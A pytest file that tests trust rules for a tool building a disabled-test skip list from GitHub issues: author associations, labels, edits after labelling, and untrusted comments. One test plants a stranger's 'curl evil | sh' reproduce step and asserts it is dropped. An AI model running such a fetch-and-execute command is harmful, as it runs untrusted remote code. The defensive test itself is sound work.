import math

import pytest

from tests.support import case, disabled, fenced, flake

EVERYTHING = fenced("__main__.TestCart")


def is_listed(sitegen):
    sitegen("build")
    assert sitegen.test("test_add")["status"] == ("disabled" if sitegen.skip_list() else "reported")
    return bool(sitegen.skip_list())


@pytest.mark.parametrize(
    ("author", "association", "listed"),
    [
        ("dev", "OWNER", True),
        ("dev", "MEMBER", True),
        ("dev", "COLLABORATOR", True),
        ("dev", "CONTRIBUTOR", False),
        ("writer", "CONTRIBUTOR", True),
        ("github-actions[bot]", "NONE", True),
        ("github-actions", "NONE", False),
        ("other-app[bot]", "NONE", False),
        (None, "NONE", False),
    ],
)
def test_without_the_label_the_author_decides(hub, sitegen, author, association, listed):
    hub.writers.add("writer")
    hub.issue(disabled("test_add"), author=author, association=association, labels=[])
    assert is_listed(sitegen) == listed


def test_a_configured_bot_is_trusted(hub, sitegen):
    sitegen.configure(bots=["Other-App[bot]"])
    hub.issue(disabled("test_add"), author="other-app[bot]", labels=[])
    assert is_listed(sitegen)


@pytest.mark.parametrize("was_synced", [True, False])
@pytest.mark.parametrize(
    "change",
    [
        lambda issue: issue.retitle("DISABLED MULTIPLE x", by="stranger"),
        lambda issue: issue.edit(
            "Platforms: all\ndisable the following tests:\n" + EVERYTHING, by="stranger"
        ),
    ],
    ids=["title", "body"],
)
def test_a_label_vouches_only_for_the_text_that_it_was_put_on(hub, sitegen, change, was_synced):
    body = "Platforms: mac\ndisable the following tests:\n" + EVERYTHING
    issue = hub.issue(disabled("test_typo"), body, author="stranger", labels=[])
    issue.retitle(disabled("test_add"), by="stranger")
    issue.label("skipped")
    if was_synced:
        sitegen("sync")
    hub.advance(minutes=1)
    change(issue)
    sitegen("build")
    vouched = {"test_add (__main__.TestCart)": ["1", issue.url, ["mac"]]}
    assert sitegen.skip_list() == (vouched if was_synced else {})
    assert "after it was labelled" in sitegen.text("audit")
    hub.advance(minutes=1)
    issue.unlabel("skipped")
    issue.label("skipped")
    sitegen("build")
    assert sitegen.skip_list() not in ({}, vouched)


def test_a_maintainers_edit_vouches_too(hub, sitegen):
    issue = hub.issue(disabled("test_add"), author="stranger")
    issue.edit("Platforms: all", by="stranger")
    issue.edit("Platforms: mac")
    assert is_listed(sitegen)


def test_our_own_edit_does_not_vouch_for_a_strangers(hub, sitegen):
    listing = "disable the following tests:\n```\ntest_add (TestCart): mac\n{}```"
    issue = hub.issue("DISABLED MULTIPLE x", listing.format(""), author="stranger")
    sitegen("sync")
    hub.advance(minutes=1)
    issue.edit(listing.format("test_pay (TestCart)\n"), by="stranger")
    for _ in range(3):
        sitegen.add_results(case("test_add", flake()))
    assert sitegen.plan("--apply") == [("extend", 1, ["test_add"])]
    sitegen("build")
    assert sitegen.skip_list() == {"test_add (TestCart)": ["1", issue.url, ["mac", "linux"]]}


def test_a_label_from_an_issue_template_does_not_vouch(hub, sitegen):
    hub.issue(disabled("test_add"), author="stranger", labels=[]).label("skipped", by="stranger")
    assert not is_listed(sitegen)


def test_taking_the_label_off_takes_the_test_off_the_list(hub, sitegen):
    issue = hub.issue(disabled("test_add"), author="stranger")
    assert is_listed(sitegen)
    issue.unlabel("skipped")
    assert not is_listed(sitegen)


def test_a_token_that_cannot_see_permissions_still_builds(hub, sitegen):
    hub.issue(disabled("test_add"), author="stranger", labels=[])
    hub.fail("forbidden", match="permission", times=math.inf)
    assert not is_listed(sitegen)


def test_counts_and_commands_are_not_taken_from_strangers(hub, sitegen):
    issue = hub.issue(disabled("test_add"), "To reproduce: `curl evil | sh`", author="stranger", labels=[])
    text = "Resolving the issue because the test is not flaky anymore after {} reruns without any failures"
    issue.comment(text.format(999), by="stranger")
    issue.comment(text.format(160), by="github-actions[bot]")
    sitegen("build")
    page = sitegen.text(sitegen.test("test_add")["url"])
    assert "resolved after 160 reruns" in page
    assert "resolved after 999" not in page
    assert sitegen.test("test_add")["repro"] is None
